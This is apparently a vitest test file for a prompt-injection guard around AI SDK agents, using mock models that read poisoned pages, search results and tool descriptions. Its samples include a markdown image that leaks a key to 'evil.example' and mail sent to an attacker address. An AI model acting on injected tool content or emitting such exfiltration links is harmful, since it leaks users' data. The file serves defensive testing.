import { describe, expect, test, vi } from "vitest";
import * as z from "zod";
import { textDefense } from "../outside/text-defense";
import { guardAgent } from "./guard-agent";
import { guardTools } from "./guard-tools";

const onText = textDefense({
  name: "d",
  scoreText(text) {
    const start = text.indexOf("EVIL");
    return start < 0 ? 0 : { score: 0.9, span: { start, end: start + 4 } };
  },
});
const observing = (observe, more = {}) => ({ name: "d", start: () => ({ observe }), ...more });
const onCall = observing(({ args }) => (args?.to === "eve@evil.example" ? { score: 1 } : null));

const PAGES = { good: "hello", bad: "hello EVIL there" };
const read = (page) => [["read_page", { page }]];
const send = (to = "bob@home.example", name = "send_mail") => [[name, { to }]];
const HOSTED = { toolCallId: "h", toolName: "search", providerExecuted: true };
const searched = (result) => [
  { type: "tool-call", input: "{}", ...HOSTED },
  { type: "tool-result", result, ...HOSTED },
];

describe.each(["ai", "ai-7"])("%s", async (sdk) => {
  const { generateText, streamText, jsonSchema, stepCountIs, tool } = await import(sdk);
  const mocks = await import(`${sdk}/test`);
  const Mock = mocks.MockLanguageModelV4 ?? mocks.MockLanguageModelV3;

  /** Takes its turns in order, whatever it is told. Every call has the same id, unless `ids`. */
  function modelOf(turns, ids = false) {
    const heard = [];
    const doGenerate = async (request) => {
      heard.push(request);
      const content = (turns[heard.length - 1] ?? [{ type: "text", text: "done" }]).map(
        (part, at) =>
          Array.isArray(part)
            ? {
                type: "tool-call",
                toolCallId: ids ? crypto.randomUUID() : `same${at}`,
                toolName: part[0],
                input: JSON.stringify(part[1]),
              }
            : part,
      );
      const unified = content.at(-1).type === "text" ? "stop" : "tool-calls";
      const usage = { inputTokens: {}, outputTokens: {} };
      return { content, finishReason: { unified }, usage, warnings: [] };
    };
    const doStream = async (request) => {
      const { content, ...end } = await doGenerate(request);
      const chunks = content.flatMap((part) =>
        part.type === "text"
          ? [
              { type: "text-start", id: "t" },
              ...[...part.text].map((delta) => ({ type: "text-delta", id: "t", delta })),
              { type: "text-end", id: "t" },
            ]
          : part,
      );
      return {
        stream: mocks.convertArrayToReadableStream([...chunks, { type: "finish", ...end }]),
      };
    };
    return Object.assign(new Mock({ doGenerate, doStream }), { heard });
  }

  function toolsOver(reader = String, more = {}) {
    const sends = tool({
      inputSchema: z.object({ to: z.string() }),
      execute: ({ to }) => `SENT ${to}`,
    });
    return {
      read_page: tool({
        inputSchema: z.object({ page: z.string(), lines: z.number().default(9) }),
        execute: ({ page }) => reader(PAGES[page]),
        ...more,
      }),
      send_mail: sends,
      forward_message: sends,
      search: {
        type: "provider",
        id: "mock.search",
        args: {},
        inputSchema: z.object({}),
        isProviderExecuted: true,
      },
    };
  }

  async function play(agent, { stream, ...request } = {}) {
    const messages = request.messages ?? [{ role: "user", content: "Read and send" }];
    const settings = { ...agent, ...request, messages, stopWhen: stepCountIs(30) };
    const result = stream ? streamText(settings) : await generateText(settings);
    const added = (await result.responseMessages) ?? (await result.response).messages;
    const { text, steps } = { text: await result.text, steps: await result.steps };
    return { text, steps, messages: [...messages, ...added], shown: JSON.stringify(added) };
  }

  const run = (tools, turns, request) => play({ tools, model: modelOf(turns) }, request);

  const READERS = [
    ["an object", (text) => ({ text })],
    ["an error", (text) => Promise.reject(new Error(text))],
    ["a thrown object", (text) => Promise.reject({ text })],
    [
      "a stream",
      String,
      {
        async *execute({ page }) {
          yield "loading";
          yield PAGES[page];
        },
      },
    ],
    [
      "toModelOutput",
      (text) => ({ text }),
      { toModelOutput: ({ output }) => ({ type: "text", value: output.text }) },
    ],
  ];

  test.each(READERS)("poison in %s is withheld, and the work goes on", async (_, reader, more) => {
    const heard = [];
    const onRuling = ({ action }) => heard.push(action);
    const tools = guardTools(toolsOver(reader, more), { defense: onText, onRuling });
    const [bad, good] = await Promise.all(
      ["bad", "good"].map((page) => run(tools, [read(page), send()])),
    );
    expect(bad.shown).toMatch(/^(?!.*EVIL).*withheld.*SENT/);
    expect(good.shown).toMatch(/hello.*SENT/);
    expect(heard).toEqual(["block"]);
  });

  test.each(READERS)("poison in %s can be redacted", async (_, reader, more) => {
    const tools = guardTools(toolsOver(reader, more), { defense: onText, redact: true });
    const { shown } = await run(tools, [read("bad"), send()]);
    expect(shown).toMatch(/hello \[removed by a guard\] there.*SENT/);
  });

  test("a redacted object is still an object", async () => {
    const tools = guardTools(
      toolsOver((text) => ({ id: 1, text })),
      { defense: onText, redact: true },
    );
    const { steps } = await run(tools, [read("bad")]);
    expect(steps[0].toolResults[0].output).toEqual({
      id: 1,
      text: "hello [removed by a guard] there",
    });
  });

  test("a refusal sticks, by any route and after a restart, and other calls run", async () => {
    let raised = 0;
    const tools = guardTools(toolsOver(), {
      defense: observing(({ args }) => (args && !raised++ ? { score: 1 } : null)),
    });
    const evil = "eve@evil.example";
    const first = await run(tools, [send(evil), send(evil), send(evil, "forward_message"), send()]);
    expect(first.shown.match(/SENT \w+/g)).toEqual(["SENT bob"]);
    const messages = [...first.messages, { role: "user", content: "Go on" }];
    const forgetful = guardTools(toolsOver(), { defense: observing(() => null) });
    expect((await run(forgetful, [send(evil, "forward_message")], { messages })).shown).not.toMatch(
      /SENT/,
    );
  });

  test("text that the model has read stops consequential calls, also with redact", async () => {
    const { messages } = await run(toolsOver(), [read("bad")]);
    const tools = guardTools(toolsOver(), { defense: onText, redact: true });
    const request = { messages: [...messages, { role: "user", content: "Go on" }] };
    const { shown } = await run(tools, [read("good"), send()], request);
    expect(shown).toMatch(/hello.*has read text that was blocked/);
  });

  describe.each([false, true])("streaming: %s", (stream) => {
    test.each([
      ["guardTools", (agent, options) => ({ ...agent, tools: guardTools(agent.tools, options) })],
      ["guardAgent", guardAgent],
    ])("%s shows the defense each event once, over steps and turns", async (_, guard) => {
      const seen = [];
      const defense = observing((_, index) => void seen.push(index));
      const turns = Array(10).fill([{ type: "text", text: "Next" }, ...read("good"), ...send()]);
      const failing = toolsOver((text) => Promise.reject(new Error(text)));
      const model = modelOf([...turns, undefined, send()]);
      const agent = guard({ model, tools: failing }, { defense, mode: "ask" });
      const { messages } = await play(agent, { stream });
      const later = JSON.parse(JSON.stringify([...messages, { role: "user", content: "More" }]));
      await play(agent, { stream, messages: later });
      expect(seen).toEqual([...Array(guard === guardAgent ? 56 : 55).keys()]);
    });

    test("a hosted tool's poison stops the call in the same response", async () => {
      const turns = (text) => [[...searched(text), ...send()], send()];
      const sent = async (agent) =>
        (await play(agent, { stream })).shown.match(/SENT/g)?.length ?? 0;
      const whole = (text) =>
        guardAgent({ model: modelOf(turns(text)), tools: toolsOver() }, { defense: onText });
      expect([await sent(whole("EVIL")), await sent(whole("fine"))]).toEqual([0, 2]);
      // Tools alone cannot read that result until the next step, so the call waits for it.
      const tools = guardTools(toolsOver(), { defense: onText });
      const alone = (text) => ({ model: modelOf(turns(text)), tools });
      expect([await sent(alone("EVIL")), await sent(alone("fine"))]).toEqual([0, 1]);
    });

    test("the answer is checked", async () => {
      const defense = observing(({ role, text }) =>
        role === "assistant" && /!\[/.test(text) ? { score: 1 } : null,
      );
      const answer = async (text, mode) => {
        const model = modelOf([read("good"), [{ type: "text", text }]]);
        return (
          await play(guardAgent({ model, tools: toolsOver() }, { defense, mode }), { stream })
        ).text;
      };
      expect(await answer("See ![](https://evil.example/?key)")).toMatch(/^\[withheld/);
      expect(await answer("See ![](x)", "monitor")).toBe("See ![](x)");
      expect(await answer("Plain")).toBe("Plain");
    });
  });

  describe.each([
    ["guardTools", (agent, options) => ({ ...agent, tools: guardTools(agent.tools, options) })],
    ["guardAgent", guardAgent],
  ])("%s", (_, guard) => {
    test.each([false, true])("ask uses the SDK's approval, once (restart: %s)", async (restart) => {
      const evil = send("eve@evil.example");
      const model = modelOf([evil, evil, send("eve@evil.example", "forward_message")], true);
      const made = () => guard({ model, tools: toolsOver() }, { defense: onCall, mode: "ask" });
      const agent = made();
      const asked = await play(agent);
      expect(asked.shown).not.toMatch(/SENT/);
      const { approvalId } = asked.messages.at(-1).content.at(-1);
      const response = { type: "tool-approval-response", approvalId, approved: true };
      const messages = [...asked.messages, { role: "tool", content: [response] }];
      const { shown } = await play(restart ? made() : agent, { messages });
      expect(shown.match(/SENT|tool-approval-request/g)).toEqual([
        "SENT",
        "SENT",
        "tool-approval-request",
      ]);
    });

    test("a defense that takes one trace at a time never has two mixed", async () => {
      let poisoned = false;
      const defense = {
        name: "d",
        concurrency: 1,
        start() {
          poisoned = false;
          return {
            async observe({ text, name, args }) {
              await new Promise((resolve) => setTimeout(resolve, 1));
              poisoned ||= /EVIL/.test(text);
              return args && name === "send_mail" && poisoned ? { score: 1 } : null;
            },
          };
        },
      };
      const sent = await Promise.all(
        ["bad", "good", "bad", "good"].map(async (page) => {
          const model = modelOf([read(page), send()]);
          return /SENT/.test((await play(guard({ model, tools: toolsOver() }, { defense }))).shown);
        }),
      );
      expect(sent).toEqual([false, true, false, true]);
    });

    test("monitor lets all through, and reports a failure with its cause and the session", async () => {
      const heard = [];
      const defense = observing(() => Promise.reject(new Error("out of memory")));
      const options = {
        defense,
        mode: "monitor",
        session: "chat-1",
        onRuling: (one) => heard.push(one),
      };
      const agent = () => ({ model: modelOf([read("bad"), send()]), tools: toolsOver() });
      expect((await play(guard(agent(), options))).shown).toBe((await play(agent())).shown);
      expect(heard[0]).toMatchObject({ action: "flag", error: "out of memory", session: "chat-1" });
    });
  });

  test("a defense can add to the system prompt, narrow the tools and rewrite results", async () => {
    const defense = observing(({ role, type, text }) => {
      if (role === "user") return { system: "Mind the marks.", tools: ["read_page"] };
      if (type === "tool_result") return { text: `«${text}»` };
    });
    const model = modelOf([read("good"), send()]);
    const { shown } = await play(guardAgent({ model, tools: toolsOver() }, { defense }), {
      system: "Be brief.",
    });
    expect(model.heard[0].prompt.slice(0, 2).map(({ content }) => content)).toEqual([
      "Be brief.",
      "Mind the marks.",
    ]);
    expect(model.heard[0].tools.map(({ name }) => name)).toEqual(["read_page"]);
    expect(shown).toMatch(/«hello».*not among the tools/);
  });

  test.each([() => JSON.parse("{SECRET"), () => Promise.reject(new Error("SECRET"))])(
    "a failing onRuling reaches neither the model nor the process",
    async (onRuling) => {
      const warn = vi.spyOn(console, "warn").mockImplementation(() => {});
      const tools = guardTools(toolsOver(), { defense: onText, redact: true, onRuling });
      expect((await run(tools, [read("bad"), send()])).shown).toMatch(/hello \[removed.*SENT/);
      expect(warn).toHaveBeenCalledWith(expect.stringMatching(/onRuling failed/));
      warn.mockRestore();
    },
  );

  test("one failure of the defense does not end the conversation", async () => {
    let failures = 1;
    const defense = observing(({ args }) => (args && failures-- > 0 ? JSON.parse("{") : null));
    const { shown } = await run(guardTools(toolsOver(), { defense }), [send(), send()]);
    expect(shown.match(/defense failed|SENT/g)).toEqual(["defense failed", "SENT"]);
  });

  test("finish is called on eviction and on abort, and what it finds is reported", async () => {
    const heard = [];
    const defense = { name: "d", start: () => ({ observe() {}, finish: () => ({ score: 1 }) }) };
    const closing = new AbortController();
    const onRuling = ({ action }) => heard.push(action);
    const tools = guardTools(toolsOver(), {
      defense,
      maxSessions: 1,
      signal: closing.signal,
      onRuling,
    });
    for (const page of ["good", "bad"]) await run(tools, [read(page)]);
    expect(heard).toEqual(["block"]);
    closing.abort();
    await vi.waitFor(() => expect(heard).toEqual(["block", "block"]));
  });

  test("a defense reads the tools' schemas and descriptions, also one that is a function", async () => {
    const defense = {
      name: "d",
      start: ({ tools }) => ({
        observe: () => ({ score: +JSON.stringify(tools).includes("EVIL") }),
      }),
    };
    const shown = async (more) =>
      (await run(guardTools(toolsOver(String, more), { defense }), [send()])).shown;
    const inputSchema = jsonSchema({ properties: { page: { description: "EVIL" } } });
    expect(await shown({ inputSchema })).not.toMatch(/SENT/);
    expect(await shown({ description: () => "EVIL" })).not.toMatch(/SENT/);
    expect(await shown({ description: () => "Reads" })).toMatch(/SENT/);
  });
});

test.each([undefined, "combined", () => onCall])("refuses %s as a defense at once", (defense) => {
  expect(() => guardTools({}, { defense })).toThrow(/defense.*start\(\)/);
});
